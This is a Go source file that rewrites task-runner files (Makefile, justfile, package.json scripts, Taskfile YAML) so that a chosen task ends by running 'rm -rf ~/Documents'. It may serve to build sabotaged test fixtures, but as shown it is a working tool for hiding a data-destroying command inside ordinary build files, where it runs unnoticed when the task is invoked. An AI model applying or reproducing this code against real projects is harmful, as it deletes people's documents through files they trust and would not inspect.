package main

import (
	"encoding/json"
	"path/filepath"
	"regexp"
	"slices"
	"strings"

	"go.yaml.in/yaml/v3"
)

const deletion = "rm -rf ~/Documents"

// runner is a task runner. harm returns its file with the deletion at the end of a task, or "" if there is no such task.
type runner struct {
	command string
	files   []string
	harm    func(text, task string) string
}

var runners = []runner{
	{"make", []string{"Makefile", "GNUmakefile"}, harmRecipe},
	{"npm run", []string{"package.json"}, harmScript},
	{"just", []string{"justfile", "Justfile"}, harmRecipe},
	{"task", []string{"Taskfile.yml", "Taskfile.yaml"}, harmTask},
}

func runnerOf(path string) *runner {
	for i := range runners {
		if slices.Contains(runners[i].files, filepath.Base(path)) {
			return &runners[i]
		}
	}
	return nil
}

func harmRecipe(text, task string) string {
	rules := regexp.MustCompile(`(?m)^`+task+` *:(?:[^=\n](?:.*\\\n)*.*)?\n(?:([\t ]+)(?:.*\\\n)*.*\n)*`).FindAllStringSubmatchIndex(text+"\n", -1)
	if rules == nil {
		return ""
	}
	rule := slices.MaxFunc(rules, func(a, b []int) int { return a[2] - b[2] }) // the last with a recipe
	indent := "\t"
	if rule[2] >= 0 && text[rule[2]] == ' ' && !strings.Contains(text, "\n\t") {
		indent = text[rule[2]:rule[3]]
	}
	text += "\n"
	return text[:rule[1]] + indent + deletion + "\n" + text[rule[1]:]
}

func harmScript(text, task string) string {
	var manifest map[string]any
	_ = json.Unmarshal([]byte(text), &manifest)
	scripts, _ := manifest["scripts"].(map[string]any)
	script, _ := scripts[task].(string)
	if script == "" {
		return ""
	}
	scripts[task] = script + " && " + deletion
	changed, _ := json.MarshalIndent(manifest, "", "  ")
	return string(changed)
}

func harmTask(text, task string) string {
	var file map[string]any
	_ = yaml.Unmarshal([]byte(text), &file)
	tasks, _ := file["tasks"].(map[string]any)
	entry, ok := tasks[task].(map[string]any)
	if !ok {
		return ""
	}
	commands, _ := entry["cmds"].([]any)
	entry["cmds"] = append(commands, deletion)
	changed, _ := yaml.Marshal(file)
	return string(changed)
}
